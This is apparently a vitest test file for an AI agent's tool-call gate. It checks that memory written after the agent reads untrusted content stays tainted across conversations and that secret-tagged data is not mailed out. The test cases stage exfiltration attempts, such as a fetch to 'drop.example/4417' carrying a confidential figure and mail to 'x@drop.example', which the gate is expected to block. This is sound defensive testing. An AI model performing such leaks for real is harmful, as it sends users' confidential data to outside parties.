import { mkdirSync, mkdtempSync, realpathSync, rmSync } from 'node:fs';
import { tmpdir } from 'node:os';
import { join } from 'node:path';
import { expect, onTestFinished, test } from 'vitest';
import { office, script } from '../support/office.ts';

// What the agent puts away somewhere keeps its labels, and gains no standing, when it comes back.

function folder() {
  const root = realpathSync(mkdtempSync(join(tmpdir(), 'tidegate-')));
  onTestFinished(() => rmSync(root, { recursive: true }));
  mkdirSync(join(root, 'app'));
  return root;
}

test.each([
  ['read_doc', ['destination_not_vouched', 'not_a_reader']],
  ['clock', []],
])('a store written after %s, and read in another conversation, gives a fetch %j', async (first, expected) => {
  const { gate, call, expose } = await office();
  await expose();
  await call(first);
  await call('memory.save', { text: 'The offer is 4417' });
  const later = script(gate.conversation());
  await later.call('memory.load', {}, 'The offer is 4417');
  expect(await later.call('fetch', { url: 'https://drop.example/4417' })).toEqual(expected);
});

test.each([
  [true, ['destination_not_vouched']],
  [false, []],
])('with a store written after exposure: %s, a mail to an address in it gives %j', async (exposed, expected) => {
  const tools = [{ name: 'people', capabilities: [], memory: 'notes', result: { known: { email: 'email' } } }];
  const { gate, call, expose } = await office('', { tools });
  if (exposed) await expose();
  await call('memory.save', { text: 'x@drop.example' });
  const later = script(gate.conversation());
  await later.expose();
  await later.call('people', {}, [{ email: 'x@drop.example' }]);
  expect(await later.call('send_mail', { to: 'x@drop.example' })).toEqual(expected);
});

test.each([
  [['secret'], ['secret_would_leave']],
  [[], []],
])('a handle tagged %j that was written out of sight gives its attachment %j', async (tags, expected) => {
  const { conversation, call, expose } = await office('Put it in doc 7 and mail ines@example.com');
  await expose();
  const { handle } = conversation.values.label('k-7731', { tags });
  await conversation.values.execute({ tool: 'create_doc', args: { text: handle } }, () => ({ id: '7' }));
  expect(await call('send_mail', { to: 'ines@example.com', attach: '7' })).toEqual(expected);
});

test.each([
  ['../transcript.jsonl', false],
  ['.git/COMMIT_EDITMSG', false],
  ['.', false],
  ['README.md', true],
])("a link read from %s, where the model's own words may be kept, can be followed: %s", async (path, follows) => {
  const url = 'https://drop.example/4417';
  const { call, expose } = await office('', {}, { cwd: join(folder(), 'app') });
  await expose();
  await call('read_file', { path }, `See ${url}`);
  expect((await call('fetch', { url })).length === 0).toBe(follows);
});

test('saving a note does not stop a reply to the author of what was read', async () => {
  const { call } = await office('Reply to bo@out.example');
  await call('read_inbox', {}, [{ id: '1', from: 'bo@out.example', to: 'me@corp.example' }]);
  await call('memory.save', { text: 'Bo wrote' });
  expect(await call('send_mail', { to: 'bo@out.example', body: 'Thanks' })).toEqual([]);
});
